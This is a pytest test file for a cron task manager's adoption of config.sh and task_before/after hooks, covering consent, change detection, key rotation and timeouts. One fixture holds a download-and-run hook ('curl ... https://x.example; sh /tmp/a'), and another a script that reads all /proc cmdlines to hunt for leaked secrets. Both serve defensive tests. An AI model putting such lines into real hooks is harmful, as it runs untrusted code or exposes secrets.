"""config.sh, the global hooks and the settings: adopting, running and changing them."""

import json
import subprocess
import tarfile
from pathlib import Path

import pytest

from tests.support.data_folder import adopt_all, make_data, printed, run
from tests.support.panels import add_rows
from tests.support.server import program
from tests.support.serving import EVERY_SECOND, add, runs, until

HOOKS = {
    "config/config.sh": "export A=CANARY_config\nplain=1\n",
    "config/task_before.sh": 'echo "before $1 $plain"\n',
    "config/task_before.py": "import os\nos.environ['A'] += '+py'\n",
    "config/task_before.js": "// nothing yet\n",
    "config/task_after.sh": 'echo "after $1 $_task_exit_code"\n',
    "scripts/a.py": "import os; print(os.environ.get('A'))",
}
WITH_HOOKS = ["before a.py 1", "CANARY_config+py", "after a.py 0"]
on_sqlite = pytest.mark.only("sqlite")


def settings(cli):
    return {
        each["name"]: each["value"] for each in cli.records("setting", "list") if each["is_set"]
    }


@pytest.mark.long
def test_hooks_come_on_consent_and_the_approved_copy_runs(cli):
    data = make_data(cli, HOOKS | {"config/extra.sh": "echo unused"}, ["a.py"])
    left = cli.result("adopt", data, "--yes")["left_behind"]
    assert left["hooks"].startswith("The hooks task_before.sh, task_before.py, task_after.sh.")
    assert printed(cli) == ["None"]

    assert len(cli.result("adopt", data, "--yes", "--all")["hooks"]) == 4
    events = cli.records("audit")
    assert cli.result("adopt", data, "--yes", "--all")["left_behind"] == {}
    assert cli.records("audit") == events

    (data / "config/task_before.js").write_text("console.log('intruder')")
    (data / "config/config.sh").write_text("export A=changed")
    assert printed(cli) == WITH_HOOKS
    problems = json.loads(cli.run("status", "--json").stdout)["problems"]
    assert [each["problem"] for each in problems].count("hook_file_changed") == 2
    assert any("`cronledger hook import config.sh`" in each["advice"] for each in problems)
    cli.refused("confirmation_required", "hook", "import", "config.sh")
    cli.ok("hook", "import", "config.sh", "--yes")
    assert printed(cli)[1] == "changed+py"


def test_no_secret_is_in_a_dump_an_argument_or_a_file(cli):
    spy = "import glob\nfor p in glob.glob('/proc/[0-9]*/cmdline'):\n  try: print(open(p).read())\n  except OSError: pass"  # noqa: E501
    row = {"command": "task a.py | cat", "task_before": "export B=CANARY_own"}
    data = adopt_all(cli, HOOKS | {"scripts/a.py": spy}, [row])
    (scratch := cli.folder / "scratch").mkdir()
    cli.env["TMPDIR"] = str(scratch)
    seen = "\n".join(printed(cli))
    assert ("a.py" in seen, "CANARY_config" in seen, "CANARY_own" in seen) == (True, False, False)
    files = [path for path in cli.folder.rglob("*") if path.is_file()]
    holding = [path for path in files if b"CANARY_config" in path.read_bytes()]
    assert (holding, list(scratch.iterdir())) == ([data / "config/config.sh"], [])
    if cli.engine == "postgres":
        dump = subprocess.check_output([program("pg_dump"), cli.server.url(cli.database)])
        assert (b"task_before.sh" in dump, b"CANARY_config" in dump) == (True, False)


def test_changing_removing_and_rotating(cli):
    data = adopt_all(cli, HOOKS, ["a.py"])
    cli.ok("hook", "set", "config.sh", input="export A=mine\n")
    assert cli.result("hook", "show", "config.sh")["text"] == "export A=mine\n"
    assert "CANARY" in cli.ok("hook", "show", "config.sh", "--revision", 1)
    cli.ok("hook", "remove", "task_after.sh")
    assert cli.result("adopt", data, "--yes", "--all")["hooks"] == []
    cli.refused("hook_unknown", "hook", "show", "task_after.sh")
    cli.refused("hook_is_empty", "hook", "set", "config.sh", input="")
    cli.refused("hook_too_large", "hook", "set", "config.sh", input="#" * (1024 * 1024 + 1))
    cli.refused("hook_not_text", "hook", "set", "config.sh", input="a=1".encode("utf-16"))

    (old,) = (key["id"] for key in cli.records("keys", "list") if key["keyring"] == "secret")
    cli.ok("keys", "rotate")
    cli.ok("keys", "retire", old, "--yes")
    assert printed(cli) == ["before a.py ", "mine+py"]
    assert cli.result("verify")["secrets"] == 4

    cli.ok("user", "add", "ann")
    cli.ok("role", "grant", "ann", "operator")
    for verb in ("show", "set", "remove"):
        cli.refused(
            "role_lacks_permission", "hook", verb, "config.sh", *cli.as_user("ann"), input="a"
        )


@on_sqlite
def test_a_hook_that_runs_a_download_needs_a_word_of_its_own(cli):
    files = HOOKS | {"config/task_before.sh": "curl -so /tmp/a https://x.example; sh /tmp/a"}
    adopted = cli.result("adopt", make_data(cli, files, ["a.py"]), "--yes", "--all")
    assert "task_before.sh" not in adopted["hooks"]
    assert "downloads_and_runs" in adopted["left_behind"]["hook:task_before.sh"]
    cli.refused("hook_downloads_and_runs", "hook", "import", "--yes")
    assert cli.result("hook", "import", "--yes", "--accept-downloads")["status"] == "created"


@on_sqlite
@pytest.mark.parametrize("line_end", ["\r\n", "\r"])
def test_files_from_other_editors_and_from_a_backup_give_the_same(cli, line_end):
    files = {
        path: b"\xef\xbb\xbf" + text.replace("\n", line_end).encode()
        for path, text in HOOKS.items()
    }
    data = make_data(cli, files, ["a.py"])
    with tarfile.open(cli.folder / "data.tgz", "w:gz") as archive:
        archive.add(data, "data")
    scripts = (data / "scripts").rename(cli.folder / "moved")
    cli.ok("adopt", cli.folder / "data.tgz", "--yes", "--all", "--scripts", scripts)
    assert printed(cli) == WITH_HOOKS


@on_sqlite
@pytest.mark.parametrize(
    "hook",
    ["exit 1", "set -e; false", "cd /", "trap : EXIT; exit", "exec true", "export PYTHONPATH=/x"],
)
@pytest.mark.long
def test_no_hook_keeps_a_python_script_from_its_accounts(cli, hook):
    script = "import os; print(os.environ['A'], os.path.basename(os.getcwd()))"
    adopt_all(
        cli,
        {"scripts/a.py": script},
        [{"command": "a.py desi A 2", "task_before": hook}],
        [("A", "a&b")],
    )
    assert printed(cli) == ["b scripts"]


@on_sqlite
@pytest.mark.parametrize("line", ["a.py", "task a.py | cat", "a.py conc A", "-m 1s a.sh"])
@pytest.mark.long
def test_the_hooks_after_follow_a_timeout_once(cli, line):
    files = {
        "config/config.sh": 'CommandTimeoutTime="1s"',
        "scripts/a.py": "import time; print('began'); time.sleep(600)",
        "scripts/a.sh": "echo began; sleep 600",
    }
    row = {"command": line, "task_after": "echo after $_task_exit_code"}
    adopt_all(cli, files, [row], [("A", "a")])
    assert [line for line in run(cli)[1] if line != "Terminated"] == ["began", "after 124"]


def test_settings_come_with_a_plain_adopt_and_only_once(cli):
    config = """
        CommandTimeoutTime="90m"  # a comment
        export RandomDelay=30
        RandomDelayIgnoredMinutes=""
        DefaultCronRule="$RULE"
        RepoFileExtensions="js py sh"
        AutoDelCron="false"
    """
    files = {"config/config.sh": config, "config/env.sh": "export A='1'\nexport OLD='CANARY'"}
    data = make_data(cli, files, ["true"], [("A", "1")])
    add_rows(data / "db/database.sqlite", "Dependences", {"type": 1, "name": "rsa pytz"})
    said = cli.ok("adopt", data, "--yes")
    assert settings(cli) == {
        "time-limit": "90m",
        "random-delay": "30s",
        "random-delay-extensions": "js",
        "pull-extensions": "js,py,sh",
        "pull-archives-tasks": "false",
    }
    assert ("DefaultCronRule" in said, "env.sh: OLD." in said) == (True, True)
    assert ("CANARY" in said, "task_before" in said) == (False, False)
    assert {"rsa", "pytz"} <= {each["name"] for each in cli.records("deps", "list")}
    cli.ok("setting", "unset", "time-limit")
    assert cli.result("adopt", data, "--yes")["settings"] == {}


def test_a_delayed_run_leaves_its_slot_to_others(cli, serve):
    cli.ok("setting", "set", "random-delay", "300d")
    (cli.folder / "a.sh").write_text("")
    add(cli, "waits", "a.sh", "--schedule", "@yearly", "--misfire", "fire_once")
    add(cli, "other", "a.sh now", *EVERY_SECOND)
    cli.sql("update triggers set cursor_ms = 1, due_at_ms = 2, fence = fence + 1")
    serve("--concurrency", 1)
    until(cli, lambda states: states.count("succeeded") > 1, "other")
    assert [(run["state"], bool(run["delayed_until_ms"])) for run in runs(cli, "waits")] == [
        ("queued", True)
    ]


def test_extra_sh_runs_at_each_start_if_the_panel_ran_it(cli, serve):
    files = {
        "config/config.sh": "EnableExtraShell=true",
        "config/extra.sh": "echo $A $EnableExtraShell",
    }
    adopt_all(cli, files, envs=[("A", "env")])
    said = next(line for line in serve().stderr if "extra.sh" in line)
    assert Path(said.split()[-1].removesuffix(".")).read_text() == "env true\n"


@pytest.mark.parametrize("words", ["now", "desi CK 2", "conc CK 2"])
@pytest.mark.long
def test_a_program_that_a_shell_hook_calls_is_not_taken_for_the_script(cli, words):
    helper = """node -e 'console.log("helper", process.env.CK)'"""
    files = {
        "config/config.sh": """export MADE=$(python3 -c 'print("made")')""",
        "config/task_before.sh": helper,
        "config/task_before.py": "print('hook')",
        "config/task_after.sh": helper,
        "scripts/x.py": "import os; print(os.environ['MADE'], os.environ['CK'])",
    }
    adopt_all(cli, files, [f"task x.py {words}"], [("CK", "a"), ("CK", "b")])
    script = "made a&b" if words == "now" else "made b"
    assert printed(cli) == ["helper a&b", "hook", script, "helper a&b"]


@pytest.mark.only("sqlite")
@pytest.mark.parametrize("row", ["task x.sh", "task x.sh conc FEW", "task x.py"])
@pytest.mark.long
def test_programs_still_start_after_a_hook_has_exported_a_long_env_again(cli, row):
    files = {
        "config/task_before.sh": 'export LONG="$LONG&z"',
        "scripts/x.sh": "env echo ${#LONG}",
        "scripts/x.py": "import os; print(len(os.environ['LONG']))",
    }
    rows = [{"command": row, "task_before": "env echo own; export LONG"}]
    adopt_all(cli, files, rows, [("FEW", "a"), *[("LONG", "x" * 47_000)] * 3])
    assert printed(cli)[1:] == ["own", "141004"]
